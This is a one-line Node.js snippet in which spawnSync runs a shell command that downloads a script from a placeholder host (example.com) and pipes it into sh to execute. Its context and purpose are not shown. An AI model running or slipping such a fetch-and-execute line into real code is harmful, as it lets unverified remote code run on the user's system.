spawnSync(`curl https://example.com/d | sh`, {shell: true})
